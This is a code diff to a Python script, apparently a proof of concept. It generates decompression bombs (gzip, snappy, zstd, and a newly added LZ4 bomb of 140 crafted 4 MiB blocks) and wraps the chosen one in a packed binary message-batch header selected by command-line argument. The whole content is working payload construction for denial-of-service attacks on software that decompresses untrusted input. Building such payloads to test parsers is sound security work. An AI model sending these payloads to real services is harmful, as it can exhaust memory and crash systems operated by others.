@@ -18,6 +18,13 @@ def zstd_bomb():
     return b"\x28\xb5\x2f\xfd\x00\x38" + run_of_zeros * 16384 + b"\x01\0\0"
 
 
+def lz4_bomb():
+    # A frame of independent 4 MiB blocks. Each is one zero, a long match of it, and five more zeros.
+    whole, rest = divmod(4 * MIB - 1 - 5 - 19, 255)
+    block = b"\x1f\0\x01\0" + b"\xff" * whole + bytes([rest]) + b"\x50" + bytes(5)
+    return b"\x04\x22\x4d\x18\x60\x70\x73" + (struct.pack("<I", len(block)) + block) * 140 + bytes(4)
+
+
 def crc32c(data):
     table = list(range(256))
     for _ in range(8):
@@ -31,6 +38,7 @@ def crc32c(data):
 codec, make = {
     "gzip": (1, gzip_bomb),
     "snappy": (2, lambda: b"\xff\xff\xff\xff\x07\0\0"),
+    "lz4": (3, lz4_bomb),
     "zstd": (4, zstd_bomb),
 }[sys.argv[1]]
 body = struct.pack(">hiqqqhii", codec, 0, 0, 0, -1, -1, -1, 1) + make()
